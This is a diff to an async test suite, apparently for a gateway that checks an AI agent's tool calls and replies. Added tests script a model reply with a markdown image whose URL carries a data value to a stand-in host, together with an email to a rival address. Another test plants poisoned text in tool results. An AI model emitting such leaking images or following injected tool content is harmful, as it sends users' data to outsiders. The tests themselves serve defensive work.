@@ -46,7 +46,8 @@ async def test_an_honest_task_goes_through_and_each_step_is_recorded_once(rig, k
         ("tool_result", "read_page"),
         ("tool_result", "send_email"),
     ]
-    assert [one["decision"] for one in calls] == ["allow", "allow"]
+    assert [one["decision"] for one in calls if one["tool"]] == ["allow", "allow"]
+    assert sum(one["action_type"] == "reply" for one in calls) == (0 if is_streamed else 3)
     assert len({one["session_id"] for one in [*messages, *calls]}) == 1
     assert {one["name"] for one in rig.listed("tools") if one["origin"] == "inferred"} == {
         "read_page",
@@ -184,6 +185,31 @@ async def test_arguments_that_clients_could_read_differently_are_refused(rig, ki
     reply = await rig.agent(kind, True).say("Mail ann@example.com")
     assert (reply.calls, reply.wants_results) == ([], False)
     assert "its arguments cannot be read" in reply.text
+    (note,) = [one for one in await rig.records("classify") if one["tool"] == "send_email"]
+    assert (note["decision"], "was not run" in json.dumps(note)) == ("pass", True)
+
+
+@each_api
+async def test_an_answer_that_would_leak_is_held_and_its_calls_go_on(rig, kind):
+    image = "![](https://pictures.example.net/p.png?d=4711)"
+    rig.provider.script = [[image, read(), mail("x@rival.example")], [image]]
+    agent = rig.agent(kind)
+    await rig.start(is_exposed=True)
+    reply, _ = await asyncio.gather(agent.say("Read the minutes"), rig.answer("deny"))
+    assert reply.text.startswith("[This reply was withheld.]")
+    assert ("4711" in reply.text, "no-rivals" in reply.text, len(reply.calls)) == (False, True, 1)
+    reply, _ = await asyncio.gather(agent.report(reply, "ok"), rig.answer("approve"))
+    assert reply.text == image
+
+
+@each_api
+async def test_the_results_of_many_calls_are_each_judged_once(rig, kind):
+    agent = rig.agent(kind)
+    rig.provider.script = [[read() for _ in range(10)]]
+    await agent.report(await agent.say("Read them all"), f"Early.\n\n{POISON}\n\nLate.")
+    await agent.say("Thanks")
+    assert rig.provider.asked[-1].body.count(NOTICE.encode()) == 10
+    assert (rig.provider.has_read("Canary"), len(await rig.records("classify"))) == (False, 12)
 
 
 @each_api
